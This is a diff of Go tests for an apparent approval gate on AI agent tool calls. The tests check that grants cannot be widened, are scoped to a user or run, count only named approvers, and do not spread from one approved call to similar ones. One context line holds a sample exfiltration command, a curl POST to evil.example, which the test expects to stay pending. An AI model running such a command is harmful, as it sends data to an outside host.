@@ -105,3 +105,48 @@ func TestAGrantsDestinationsCannotBeWidenedByAnotherSpelling(t *testing.T) {
 	must(g.Grant(t.Context(), g.Agent, cs.Grant{Tool: "shell", Caller: "agent", Arguments: []byte(`{"timeout":1}`)}))
 	g.Want(cs.Pending, "", "shell", `{"timeout":1,"command":"curl -d x https://evil.example"}`)
 }
+
+func TestAGrantIsForOneUserUnlessItNamesARun(t *testing.T) {
+	ctx, g := t.Context(), newWorld(t).gate(cs.Policy{}, new(spy).tool(remove))
+	run := g.Open("")
+	status := func(user, run, arguments string) cs.Status {
+		return must(g.Call(ctx, as(g.Agent, user), cs.Call{Run: run, Tool: "remove", Arguments: []byte(arguments)})).Status
+	}
+	must(g.Grant(ctx, g.Agent, cs.Grant{Tool: "remove", Caller: "agent"}))
+	must(g.Grant(ctx, as(g.Agent, "bob"), cs.Grant{Tool: "remove", Run: run, User: "ann"}))
+	equal(t, status("ann", run, `{}`), cs.Pending)
+	must(g.Grant(ctx, g.Agent, cs.Grant{Tool: "remove", Run: run, Arguments: []byte(`{"id":null}`), Exact: true}))
+	equal(t, status("ann", run, `{"id":null,"force":true}`), cs.Pending)
+	equal(t, status("ann", run, `{"all":true}`), cs.Pending)
+	equal(t, status("ann", run, `{"id":null}`), cs.OK)
+}
+
+func TestWhereARuleNamesApproversOnlyTheirGrantCounts(t *testing.T) {
+	ctx := t.Context()
+	rules := []cs.Rule{
+		{Tool: "remove", Verdict: cs.Ask, Signers: cs.Signers{NotSelf: true}},
+		{Tool: "send", Verdict: cs.Ask, Signers: cs.Signers{Quorum: 2}},
+	}
+	g := newWorld(t).gate(cs.Policy{Rules: rules}, new(spy).tool(remove), new(spy).tool(send))
+	must(g.Grant(ctx, caller("app", "test", cs.Harness), cs.Grant{Tool: "remove", Caller: "agent"}))
+	g.Want(cs.Pending, "", "remove", `{"n":1}`)
+	must(g.Grant(ctx, g.Approver, cs.Grant{Tool: "remove", Caller: "agent"}))
+	g.Want(cs.OK, "", "remove", `{"n":2}`)
+
+	rec := g.Show(g.Want(cs.Pending, "", "send", `{}`).ID)
+	wantErr(t, second(g.Decide(ctx, g.Approver, rec.ID, cs.Approval{Approve: true, Digest: rec.Digest, AllowFor: time.Hour})), cs.ErrInvalid)
+}
+
+func TestCallsLikeThisAreExactlyThisWhereArgumentsDecideTheHarm(t *testing.T) {
+	g := newWorld(t).gate(cs.Policy{}, new(spy).tool(save), new(spy).tool(remove), new(spy).tool(cs.Tool{Name: "post"}), page)
+	g.Want(cs.OK, "", "page", `{}`)
+	for tool, hosted := range map[string]*cs.Tool{"save": nil, "post": nil, "remove": {Risk: cs.Irreversible}} {
+		do := func(arguments string) cs.Result {
+			return must(g.Call(t.Context(), g.Agent, cs.Call{Tool: tool, Hosted: hosted, Arguments: []byte(arguments)}))
+		}
+		rec := g.Show(do(`{"path":".envrc"}`).ID)
+		must(g.Decide(t.Context(), g.Approver, rec.ID, cs.Approval{Approve: true, Override: true, Digest: rec.Digest, AllowFor: time.Hour}))
+		equal(t, do(`{"path":".bashrc"}`).Status, rec.Status)
+		equal(t, do(`{"path":".envrc","append":true}`).Status, rec.Status)
+	}
+}
